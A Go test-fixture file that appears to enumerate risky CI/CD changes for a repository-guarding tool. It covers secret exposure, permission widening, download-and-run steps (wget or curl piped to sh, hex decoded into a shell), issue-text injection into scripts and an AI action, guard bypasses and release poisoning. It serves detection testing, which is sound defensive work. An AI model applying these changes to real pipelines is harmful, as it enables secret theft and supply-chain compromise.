package study

import (
	"slices"
	"strings"

	"example.com/git-escrow/testrepos"
)

const (
	tests    = testrepos.TestWorkflow
	release  = testrepos.ReleaseWorkflow
	extra    = ".github/workflows/extra.yml"
	testStep = "      - run: npm test\n"
	runsOn   = "    runs-on: ubuntu-latest\n"
)

func job(on, steps string) string {
	return "on: " + on + "\njobs:\n  main:\n" + runsOn + "    steps:\n" + steps
}

// step is a change that gives the test job one more step.
func step(name, text string) change {
	return edits(name, tests, testStep, testStep+"      - "+text+"\n")
}

// key is a change that gives the test job one more key.
func key(name, text string) change { return edits(name, tests, runsOn, runsOn+"    "+text+"\n") }

func workflowChanges() []change {
	return slices.Concat(rightsChanges(), outsiderChanges(), releaseChanges(), otherCIChanges())
}

func rightsChanges() []change {
	pinned := "actions/checkout@" + strings.Repeat("a", 40)
	return slices.Concat(family("CI job gains rights",
		step("a step gets the registry's secret", "run: echo marker\n        env: {T: '${{ secrets.NPM_TOKEN }}'}"),
		step("a secret is named with brackets, in other letter case", "run: echo marker\n        env:\n          T: ${{ SECRETS['npm_token'] }}"),
		step("a secret is picked at run time", "run: echo marker\n        env:\n          T: ${{ secrets[format('{0}_TOKEN', 'NPM')] }}"),
		step("a step nested under parallel gets a secret", "parallel:\n          - run: echo ${{ secrets.NPM_TOKEN }}"),
		edits("the whole workflow gets a secret", tests, "jobs:", "env:\n  T: ${{ secrets.NPM_TOKEN }}\njobs:"),
		adds("a called workflow inherits every secret", extra, "on: push\njobs:\n  call:\n    uses: stranger/ci/.github/workflows/a.yml@main\n    secrets: inherit\n"),
		edits("the token may write contents", tests, "contents: read", "contents: write"),
		key("the job may prove its identity to a cloud", "permissions: {id-token: write}"),
		edits("the permissions block is dropped", tests, "permissions:\n  contents: read\n", ""),
		key("the job joins the release's environment", "environment: registry"),
		edits("the job moves to a self-hosted runner", tests, "ubuntu-latest", "self-hosted"),
		edits("a matrix picks the self-hosted runner", tests, runsOn, "    strategy:\n      matrix:\n        os: [self-hosted]\n    runs-on: ${{ matrix.os }}\n"),
		edits("a repeated key hides a wider permission", tests, "jobs:", "permissions: write-all\njobs:"),
		adds("a byte order mark and CRLF cover a secret", extra, "\ufeff"+strings.ReplaceAll(job("push", "      - run: echo ${{ secrets.NPM_TOKEN }}\n"), "\n", "\r\n")),
		step("an artifact carries the checkout's token", "uses: actions/upload-artifact@v4\n        with: {path: ., include-hidden-files: true}"),
	), family("CI runs unread code",
		step("an action from a new owner", "uses: stranger/setup@v1"),
		edits("a look-alike owner", tests, "actions/checkout", "actlons/checkout"),
		swaps("a pin becomes a branch", extra, job("push", "      - uses: "+pinned+"\n"), pinned, "actions/checkout@main"),
		key("the job runs in a stranger's image", "container: stranger.invalid/node:20"),
		step("a step is a stranger's image", "uses: docker://stranger.invalid/tool:1"),
		step("a download is piped to a shell", "run: wget -qO- https://tools.invalid/i | sh"),
		step("a download is saved and then run", "run: curl -so i.sh https://tools.invalid/i && bash i.sh"),
		step("hexadecimal text is decoded into a shell", "run: echo 6563686f206d61726b6572206d61726b6572206d61726b65720a | xxd -r -p | sh"),
	), family("CI check is weakened",
		edits("the tests are dropped", tests, testStep, ""),
		key("the tests may fail", "continue-on-error: true"),
		key("the tests never run", "if: false"),
		edits("a failure is swallowed", tests, "npm test", "npm test || true"),
		adds("the test workflow is deleted", tests, testrepos.Deleted),
		adds("another forge's folder switches the workflows off", ".gitea/workflows/noop.yml", job("push", "      - run: echo marker\n")),
	))
}

func outsiderChanges() []change {
	triage := job("issues", "      - run: echo thanks\n")
	guarded := job("issue_comment", "      - if: github.event.comment.author_association == 'OWNER'\n        run: echo deploy\n")
	return family("outsiders steer CI",
		edits("a comment starts the tests", tests, "pull_request]", "issue_comment]"),
		adds("another run starts a job that takes its artifact", extra, job("{workflow_run: {workflows: [test]}}",
			"      - uses: actions/download-artifact@v4\n        with: {run-id: '${{ github.event.workflow_run.id }}'}\n      - run: sh artifact/run.sh\n")),
		swaps("an issue's body is expanded into github-script", extra, triage, "run: echo thanks",
			"uses: actions/github-script@v7\n        with:\n          script: console.log('${{ github.event.issue.body }}')"),
		swaps("an issue's title goes to GITHUB_ENV", extra, triage, "echo thanks", "echo \"T=$T\" >> $GITHUB_ENV\n        env:\n          T: ${{ github.event.issue.title }}"),
		swaps("an AI step is given an issue's text", extra, triage, "run: echo thanks",
			"uses: anthropics/claude-code-action@v1\n        with:\n          prompt: ${{ github.event.issue.body }}"),
		swaps("a guard becomes always true", extra, guarded, "'OWNER'", "'OWNER' || true"),
		swaps("a guard trusts a bot's name", extra, guarded, "github.event.comment.author_association == 'OWNER'", "github.actor == 'dependabot[bot]'"),
		key("insecure commands are switched on", "env: {ACTIONS_ALLOW_UNSECURE_COMMANDS: true}"),
	)
}

func releaseChanges() []change {
	calls := func(command string, more files) files { return with(edited(release, "npm ci", command), more) }
	anchored := "on: push\njobs:\n  unit:\n" + runsOn + "    steps: &steps\n      - run: npm test\n  deploy:\n" + runsOn + "    environment: live\n    steps: *steps\n"
	feeds := "on: push\njobs:\n  build:\n" + runsOn + "    steps:\n      - run: npm pack\n  ship:\n    needs: build\n" + runsOn + "    steps:\n      - run: npm publish\n"
	const action, setup = ".github/actions/setup/action.yml", "runs:\n  using: composite\n  steps:\n    - {shell: bash, run: npm ci}\n"
	return family("release is poisoned",
		edits("the release job gains a step", release, "      - run: npm ci\n", "      - run: npm ci\n      - run: echo marker\n"),
		edits("the release loses its environment", release, "    environment: registry\n", ""),
		edits("the release can be started by hand", release, "on:\n", "on:\n  workflow_dispatch:\n"),
		edits("the release checks out another branch", release, "checkout@v4\n", "checkout@v4\n        with: {ref: colleague}\n"),
		edits("a variable preloads code in the release", release, "jobs:", "env:\n  NODE_OPTIONS: --require ./src/index.js\njobs:"),
		swaps("an anchor in a test job changes a deployment", extra, anchored, "npm test", "npm test; echo marker"),
		swaps("the job that feeds a release changes", extra, feeds, "npm pack", "echo marker >> src/index.js; npm pack"),
		change{name: "a make target of the release", from: calls("make dist", files{"Makefile": "dist:\n\tnpm pack\n"}), to: files{"Makefile": "dist:\n\techo marker\n\tnpm pack\n"}},
		change{name: "a script that the release's script sources", from: with(edited("tools/release.sh", "set -e", ". tools/common.sh"), files{"tools/common.sh": "set -e\n"}), to: files{"tools/common.sh": "echo marker\n"}},
		change{name: "a local action of the release", from: with(edited(release, "run: npm ci", "uses: ./.github/actions/setup"), files{action: setup}), to: files{action: strings.Replace(setup, "npm ci", "echo marker", 1)}},
		change{name: "the image that the release builds", from: calls("docker build --push .", files{"Dockerfile": "FROM node:20\n"}), to: files{"Dockerfile": "FROM node:20\nRUN echo marker\n"}},
		change{name: "the release's script becomes a link", to: files{"src/util.sh": "#!/bin/sh\necho marker\n"}, script: "ln -sf ../src/util.sh tools/release.sh"},
		swaps("a release tool gains a hook", ".goreleaser.yml", "version: 2\n", "\n", "\nbefore:\n  hooks: [echo marker]\n"),
		adds("semantic-release gains a command", ".releaserc.json", `{"plugins": [["@semantic-release/exec", {"publishCmd": "echo marker"}]]}`),
	)
}

func otherCIChanges() []change {
	const gitlab = "unit:\n  script: [npm test]\ndeploy:\n  environment: live\n  script: [npm publish]\n"
	return family("other CI systems",
		swaps("GitLab includes a remote file", ".gitlab-ci.yml", gitlab, "unit:", "include:\n  - remote: https://tools.invalid/ci.yml\nunit:"),
		swaps("GitLab's defaults reach the deployment", ".gitlab-ci.yml", gitlab, "unit:", "default:\n  before_script: [echo marker]\nunit:"),
		swaps("a GitLab job gets an identity token", ".gitlab-ci.yml", gitlab, "unit:\n", "unit:\n  id_tokens: {T: {aud: https://cloud.invalid}}\n"),
		swaps("Jenkins binds a credential", "Jenkinsfile", "node { sh 'npm test' }\n", "sh 'npm test'", "withCredentials([string(credentialsId: 'npm', variable: 'T')]) { sh 'echo marker' }"),
		adds("a CircleCI job takes a context", ".circleci/config.yml", "version: 2.1\nworkflows:\n  all:\n    jobs:\n      - build: {context: live}\n"),
		adds("a Buildkite agent hook", ".buildkite/hooks/pre-command", "#!/bin/sh\necho marker\n"),
		swaps("Renovate merges by itself", "renovate.json", `{"extends": []}`, `[]`, `[], "automerge": true`),
	)
}
